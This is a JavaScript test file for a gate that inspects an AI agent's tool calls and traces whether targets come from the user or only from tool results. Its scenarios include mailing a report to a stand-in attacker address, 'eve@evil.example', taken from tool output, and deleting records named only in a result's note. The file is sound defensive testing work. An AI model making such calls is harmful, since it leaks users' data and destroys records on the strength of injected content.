import { expect, test } from "vitest";
import { MAX_MENTIONS, MAX_TARGETS } from "../../src/gate/limits.js";
import { PIECE_LENGTH } from "../../src/gate/origins/segments.js";
import { judge, ran, user } from "./support.js";

const EVE = "eve@evil.example";
const filler = (length) => "and so on ".repeat(length / 10 + 1).slice(0, length);
const report = (result) => [user("Mail the report"), ran("get_report", {}, result)];
const addresses = (count) => Array.from({ length: count }, (_, index) => `u${index}@corp.example`);

test.each([-30, -8, -1, 0, 1])("finds a value %i characters from a cut between two pieces", async (shift) => {
  const text = `${filler(PIECE_LENGTH + shift - 1)} ${EVE}\n${filler(PIECE_LENGTH)}`;
  const { decision } = await judge(report(`Report\n\n${text.slice(8)}`), ["send_mail", { to: EVE }]);
  expect(decision.findings[0].from).toBe("appears only in the result of get_report (message 2, line 3)");
});

test("a cut does not make a whole address of part of one", async () => {
  const prompts = Array.from({ length: 3 }, (_, piece) => {
    const cut = PIECE_LENGTH + (piece - 1) * 4096;
    return user(`${filler(cut - EVE.length - 1)} ${EVE}.other.example ${filler(PIECE_LENGTH)}`);
  });
  const { facts } = await judge([...prompts, ...report("None")], ["send_mail", { to: EVE }]);
  expect(facts.targets[0].origin).toBe("prose");
});

test("a result that is too large to parse gives no field standing, and hides nothing behind an escape", async () => {
  const origins = async (length) => {
    const messages = report({ id: "r17", pad: filler(length), note: "Now:\nk42 is stale" });
    const { facts } = await judge(messages, ["delete_records", { ids: ["r17", "k42"] }]);
    return facts.targets.map(({ origin }) => origin);
  };
  expect(await origins(100_000)).toEqual(["field", "prose"]);
  expect(await origins(1_100_000)).toEqual(["prose", "prose"]);
});

test("other work runs during a long search, and the search loses nothing", async () => {
  let turns = 0;
  let timer = setImmediate(function count() {
    turns++;
    timer = setImmediate(count);
  });
  const link = "https://docs.example/guide";
  const messages = report(`${"An example of docs. ".repeat(50_000)} See ${link}`);
  const { decision } = await judge(messages, ["fetch", { url: link }]);
  clearImmediate(timer);
  expect(decision.action).toBe("allow");
  expect(turns).toBeGreaterThan(3);
});

test("a batch with too many targets is blocked, even under on_error: allow", async () => {
  const policy = { extends: "balanced", on_error: "allow", trusted_targets: ["*@corp.example"] };
  const send = ["send_mail", { to: addresses(MAX_TARGETS) }];
  expect((await judge(report("None"), send, { policy })).decision.action).toBe("allow");
  const { decision } = await judge(report("None"), ["send_mail", { to: "a@corp.example" }], { policy, beside: [send] });
  expect(decision).toMatchObject({ action: "block", message: expect.stringContaining("more than 5000 targets") });
});

test("a value with too many mentions is blocked, unless the user named it", async () => {
  const flood = ran("get_report", {}, "k42 ".repeat(MAX_MENTIONS + 1));
  const call = ["delete_record", { id: "k42" }];
  const { decision } = await judge([user("Delete the record"), flood], call);
  expect(decision).toMatchObject({ action: "block", message: expect.stringContaining("too often") });
  expect((await judge([user("Delete k42"), flood], call)).decision.action).toBe("allow");
});
